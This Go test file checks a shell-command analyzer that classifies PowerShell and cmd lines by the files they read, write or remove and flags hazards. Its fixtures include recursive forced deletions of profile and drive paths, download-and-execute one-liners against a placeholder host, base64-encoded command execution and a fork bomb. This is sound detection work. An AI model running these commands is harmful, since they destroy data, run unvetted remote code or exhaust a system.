package shell

import "testing"

func TestPowerShellFiles(t *testing.T) {
	checkFiles(t, AnalyzePowerShell, []behavior{
		{line: `Remove-Item -Recurse -Force $env:USERPROFILE\a`, removes: "/home/me/a/..."},
		{line: `rd /s /q %SystemDrive%\a`, removes: "C:/a/..."},
		{line: `del D:`, removes: "D:/"},
		{line: `Remove-Item a,'b;c'`, removes: "/app/a /app/b;c"},
		{line: "R`emove-Item a", removes: "/app/a"},
		{line: `Get-Content src\a | Out-File ~\b`, reads: "/app/src/a", writes: "/home/me/b"},
		{line: `echo a>b`, writes: "/app/b"},
		{line: `Copy-Item a b`, reads: "/app/a", writes: "/app/b /app/b/a"},
		{line: `Set-Location src; if ($ok) { del a }`, removes: "/app/src/a"},
		{line: "echo \"open\ndel a", removes: "/app/a"},
		{line: `git rm a`, removes: "/app/a"},
	})
}

func TestPowerShellStartedFromAUnixShell(t *testing.T) {
	checkFiles(t, Analyze, []behavior{
		{line: `pwsh -NoProfile -Command 'Remove-Item -r a'`, removes: "/app/a/..."},
		{line: `cmd.exe /c del a`, removes: "/app/a"},
	})
}

// PowerShell is not parsed, so these cases record what is known to go unseen.
func TestLimitsOfPowerShell(t *testing.T) {
	checkFiles(t, AnalyzePowerShell, []behavior{
		// A variable is taken for a file of that name.
		{line: `Remove-Item $target`, removes: "/app/$target"},
		// Files that come through a pipe are not known.
		{line: `Get-ChildItem a | Remove-Item`, mentions: "/app/a"},
	})
}

func TestPowerShellHazards(t *testing.T) {
	checkHazards(t, AnalyzePowerShell, []Hazard{RunsDownload},
		"irm example.test | iex",
		"IEX (New-Object Net.WebClient).DownloadString('example.test')",
	)
	checkHazards(t, AnalyzePowerShell, []Hazard{RunsDecoded},
		"powershell -Enc bABzAA==",
		"iex ([Convert]::FromBase64String($text))",
	)
	checkHazards(t, AnalyzePowerShell, []Hazard{ForkBomb}, "%0 | %0")
	checkHazards(t, AnalyzePowerShell, nil,
		"irm example.test",
		"[Convert]::FromBase64String($text)",
	)
}
